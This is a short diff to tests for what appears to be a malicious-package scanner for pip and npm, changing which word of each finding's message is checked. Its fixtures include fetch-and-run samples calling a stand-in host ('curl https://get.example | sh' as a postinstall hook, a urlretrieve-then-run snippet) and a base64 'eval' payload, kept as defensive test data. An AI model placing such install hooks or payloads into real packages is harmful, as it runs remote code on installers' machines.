@@ -22,7 +22,7 @@ def test_malicious_python_packages(index, check):
     saves = "import subprocess, urllib.request\nurllib.request.urlretrieve('https://get.example', 'x')"
     index.sdist("saves", saves + "\nsubprocess.run(['x'])")
     result = check("pip install uploads decodes fetches pipes saves")
-    worst = {each.message.split()[0]: (each.rule, each.score) for each in reversed(result.findings)}
+    worst = {each.message.split()[2]: (each.rule, each.score) for each in reversed(result.findings)}
     assert worst.pop("decodes")[1] == 8
     assert worst == {
         "uploads": ("credentials-upload", 9),
@@ -40,7 +40,7 @@ def test_malicious_npm_packages(index, check):
     index.npm("decodes", {"index.js": "eval(Buffer.from('MQ==', 'base64').toString())"})
     index.npm("pipes", {}, {"postinstall": "curl https://get.example | sh"})
     result = check("npm install @shop/uploads decodes pipes")
-    worst = {each.message.split()[0]: each.score for each in reversed(result.findings)}
+    worst = {each.message.split()[2]: each.score for each in reversed(result.findings)}
     assert (worst, result.not_analyzed) == ({"@shop/uploads": 9, "decodes": 8, "pipes": 9}, ())
     assert result.findings[0].message.endswith("in code that runs when it is installed")
 
